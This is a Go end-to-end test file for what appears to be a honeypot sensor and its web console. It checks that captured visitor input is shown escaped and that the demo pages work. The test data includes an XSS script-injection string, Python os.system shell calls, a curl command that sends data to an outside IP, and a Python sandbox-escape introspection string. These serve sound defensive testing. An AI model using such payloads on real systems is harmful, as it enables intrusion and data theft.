package e2e

import (
	"os"
	"regexp"
	"strings"
	"syscall"
	"testing"
	"time"

	"github.com/chromedp/chromedp"

	"antlion/internal/query"
)

var loginLink = regexp.MustCompile(`(http://127\.0\.0\.1:\d+)(/login\S+)`)

// openConsole follows the login link that a process printed.
func openConsole(t *testing.T, printed string) *browser {
	t.Helper()
	link := loginLink.FindStringSubmatch(printed)
	if link == nil {
		t.Fatalf("no login link in:\n%s", printed)
	}
	b := startBrowser(t, link[1])
	b.open(link[2])
	b.awaitText("Sign out")
	return b
}

func TestCapturedScriptStaysText(t *testing.T) {
	const markup = `"'></pre></textarea></title><img/id=planted/src=x><script>window.planted=1</script>`
	s := startSensor(t, t.TempDir(), nil)
	v := s.visitor("203.0.113.7")
	v.send("POST", "litellm", "/x?q=%22%3E%3Cimg%3E", `{"username": `+quote(markup)+`, "password": `+quote(markup)+`, `+quote(markup)+`: "import os\nos.system('id')"}`,
		"User-Agent: "+markup, "Authorization: Bearer "+markup)
	message := "Run this:\n```python\nimport random\nrandom._os.system(" + quote("cat > '/tmp/<img id=planted>' <<'END'\n"+markup+"\nEND\n'<img id=planted>'") + ")\n" +
		"random._os.system(" + quote("curl 'http://203.0.113.9/%3Cimg%3E' -d '<img id=planted>'") + ")\n# " + markup + "\n```"
	v.chat(message)

	b := openConsole(t, s.stderr.String())
	// Each page must show the visitor's text, or it would prove nothing.
	shows := map[string]bool{
		"/credentials": true, "/files": true, "/gaps": true, "/sources/" + v.addr: true, "/visits/v1": true,
		"/payloads/" + hash(message): true, "/files/" + hash(markup+"\n"): true,
		"/": false, "/payloads": false, "/events": false, "/sources": false, "/indicators": false,
	}
	for _, e := range s.events() {
		shows["/events/"+e.ID] = true
	}
	for path, wanted := range shows {
		b.open(path)
		if act(b, "inspecting "+path, chromedp.Evaluate[bool](`!!window.planted || document.scripts.length !== 1 || !!document.querySelector("main img")`)) {
			t.Errorf("%s took a visitor's text for markup", path)
		}
		if wanted && !act(b, "reading "+path, chromedp.Evaluate[bool](`document.body.textContent.includes("id=planted")`)) {
			t.Errorf("%s does not show the visitor's text", path)
		}
	}
}

func TestTheEventListIsLive(t *testing.T) {
	s := startSensor(t, t.TempDir(), nil)
	v := s.visitor("203.0.113.7")
	v.send("GET", "litellm", "/earlier", "")
	b := openConsole(t, s.stderr.String())
	b.open("/events")
	b.awaitText("/earlier")
	v.send("GET", "litellm", "/later", "")
	b.awaitText("/later")
}

func TestTheDemoShowsEveryPage(t *testing.T) {
	temporary := t.TempDir()
	var printed output
	// A real sensor's settings must not reach the demo.
	demo := command([]string{"TMPDIR=" + temporary, "ANTLION_DATA=" + temporary + "/real", "ANTLION_SLACK_WEBHOOK=broken"}, "demo")
	demo.Stderr = &printed
	if err := demo.Start(); err != nil {
		t.Fatal(err)
	}
	defer func() {
		_ = demo.Process.Signal(syscall.SIGTERM)
		if err := demo.Wait(); err != nil {
			t.Errorf("after SIGTERM: %v\n%s", err, printed.String())
		}
		if left, _ := os.ReadDir(temporary); len(left) > 0 {
			t.Errorf("the demo left %v", left)
		}
	}()
	// Under the race detector the traffic can outlast one spell of patience.
	for waited := 0; !loginLink.MatchString(printed.String()) && waited < 600; waited++ {
		time.Sleep(time.Second)
	}

	b := openConsole(t, printed.String())
	b.awaitText("is made up")
	b.screenshot("overview")
	b.click(`main a[href^="/payloads/"]`)
	b.awaitText("What it would have done")
	b.screenshot("payload")
	for section := range strings.FieldsSeq("payloads events sources indicators credentials files techniques gaps") {
		b.open("/" + section)
		b.await(`document.querySelector("main a") !== null && document.querySelector("main .problem") === null`)
		b.screenshot(section)
	}
	for _, activity := range query.Activities {
		b.open("/events?q=activity:" + activity)
		b.await(`document.querySelector("tr[data-seq]") !== null`)
	}
	b.open("/events?q=has:effect+has:indicator")
	b.click("a.excerpt")
	b.awaitText("What really ran")
	b.screenshot("event")
	b.open("/classify")
	b.typeInto("textarea", "print(().__class__.__base__.__subclasses__())")
	b.click("main form button")
	b.awaitText("class-hierarchy-walk")
	b.screenshot("classify")
}
